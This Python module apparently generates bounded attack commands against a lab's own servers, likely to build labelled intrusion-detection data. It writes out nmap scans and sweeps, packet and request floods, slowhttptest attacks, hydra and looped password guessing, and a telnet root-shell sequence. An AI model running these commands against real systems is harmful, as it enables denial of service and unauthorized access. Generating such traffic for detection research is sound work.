"""Attacks on the lab's own servers, as shell commands for the attacker's host. Each is bounded in count."""

from functools import partial

from lab.staged.ordinary import Part, ssh_command
from lab.staged.plan import SWEPT, Plan, Role
from lab.staged.servers import USER

_SCANS = {
    "syn": ("-sS",),
    "connect": ("-sT",),
    "ack": ("-sA", "-sW"),
    "stealth": ("-sF", "-sN", "-sX"),
    "udp": ("-sU",),
}
_SECONDS = 14  # that a slow attack may take


def _nmap(plan: Plan, probes: int, slow: bool) -> str:
    rate = probes / _SECONDS if slow else plan.spread(probes / _SECONDS, 3000)
    pace = f"--min-rate {rate:.1f} --max-rate {rate:.1f}"
    return f"nmap -n {'-6' * plan.ipv6} -e cable --max-retries {plan.random.randint(0, 1)} {pace}"


def scan(plan: Plan, method: str, slow: bool = False) -> str:
    ports = plan.count(22, 35) if slow else plan.count(50, 1500)
    flag = plan.random.choice(_SCANS[method])
    return f"{_nmap(plan, ports, slow)} -Pn {flag} --top-ports {ports} {plan.server}"


def sweep(plan: Plan, method: str) -> str:
    bits, port = plan.random.randint(6, 9), plan.random.choice(list(plan.ports.values()))
    probe = "-sn -PE" if method == "ping" else f"-Pn {_SCANS[method][0]} -p {port}"
    network = f"{plan.address(Role.SITE, SWEPT)}/{(128 if plan.ipv6 else 32) - bits}"
    return f"{_nmap(plan, 2**bits, False)} {probe} {network}"


def _sources(plan: Plan, count: int) -> str:
    return f"{plan.address(Role.ATTACKER)}+{count}"


def packet_flood(plan: Plan, protocol: str) -> str:
    sources, port = plan.random.choice((1, plan.count(2, 10), plan.count(200, 4000))), plan.ports["http"]
    if protocol == "udp" and sources < 200 and plan.chance(0.4):
        protocol = "udp-stream"
    on_few_flows = protocol != "syn" and protocol != "udp" and sources < 200
    total, rate = (
        (12_000, plan.spread(2500, 6000))
        if on_few_flows
        else (plan.count(1000, 4000), plan.spread(150, 4000))
    )
    deaf = "nft 'add table inet t; add chain inet t c { type filter hook input priority 0; policy drop; }'"
    flood = plan.player(
        "packets", _sources(plan, sources), plan.server, port, total, rate, protocol, plan.count(8, 1200)
    )
    return f"echo 0 0 > /proc/sys/net/ipv4/ping_group_range; {deaf}; {flood}"


def request_flood(plan: Plan, protocol: str) -> str:
    sources, total = plan.random.choice((1, 1, plan.count(2, 15))), plan.count(600, 2500)
    if protocol == "http" and sources == 1 and not plan.ipv6:
        return f"ab -r -n {total} -c {plan.count(20, 200)} {plan.url('http')}"
    ends = _sources(plan, sources), f"{plan.server}+1", plan.ports[protocol]
    rate = plan.spread(max(60, 25 * sources), 800)
    return plan.player("calls", *ends, total, rate, protocol, f"{USER}:{plan.password}")


def slow_connections(plan: Plan) -> str:
    shape = f"{plan.random.choice(('-H', '-B'))} -c {plan.count(150, 900)} -r {plan.count(30, 300)}"
    return f"slowhttptest {shape} -i {plan.count(3, 10)} -l {_SECONDS + 4} -u {plan.url('http')}"


def guessing(plan: Plan, protocol: str) -> str:
    port, words = plan.ports[protocol], f"seq {plan.count(40, 150)} > words; "
    if protocol == "mqtt":
        attempt = f"mosquitto_pub -h {plan.server} -p {port} -u {USER} -P $word -t a -m b"
    elif protocol == "telnet":
        attempt = plan.player("typist", plan.server, port, 0, USER, "$word") + " & sleep 0.8"
    elif protocol == "ssh" and plan.chance(0.3):
        attempt = ssh_command(plan, "$word") + " true & sleep 0.7"
    else:
        module = "http-get /admin" if protocol == "http" else protocol
        options = f"{'-6' * plan.ipv6} -I -l {USER} -P words -t {plan.random.choice((8, 16))} -s {port}"
        return f"{words}hydra {options} {plan.server} {module}"
    return f"{words}for word in $(cat words); do {attempt}; sleep {plan.spread(0.02, 0.3):.2f}; done"


def root_shell(plan: Plan, through: str) -> str:
    way_in = (USER, plan.password, "id", "'./report -p'") if through == "telnet" else ()
    deeds = plan.random.sample(("'uname -a'", "'ls /run'", "'cat /etc/hostname'", "uptime"), 2)
    return plan.player(
        "typist", plan.server, plan.ports[through], plan.spread(0.01, 1), *way_in, "id", *deeds, "exit"
    )


_SERVER_OF = {"ssh": "ssh", "ftp": "ftp", "telnet": "telnet", "mqtt": "mqtt", "http": "web"}
ATTACKS: dict[str, tuple[str, Part]] = {
    **{f"{how}-scan": ("probe", ("web", partial(scan, method=how))) for how in _SCANS},
    "slow-scan": ("probe", ("web", partial(scan, method="syn", slow=True))),
    **{f"{how}-sweep": ("probe", ("web", partial(sweep, method=how))) for how in ("syn", "udp", "ping")},
    **{
        f"{name}-flood": ("dos", ("web", partial(packet_flood, protocol=protocol)))
        for name, protocol in (("syn", "syn"), ("udp", "udp"), ("icmp", "ping"))
    },
    **{
        f"{name}-flood": ("dos", (_SERVER_OF[name], partial(request_flood, protocol=name)))
        for name in ("http", "mqtt")
    },
    "slow-connections": ("dos", ("web", slow_connections)),
    **{
        f"{name}-guessing": ("r2l", (server, partial(guessing, protocol=name)))
        for name, server in _SERVER_OF.items()
    },
    "root-shell": ("u2r", ("telnet", partial(root_shell, through="telnet"))),
    "bind-shell": ("u2r", ("shell", partial(root_shell, through="shell"))),
}
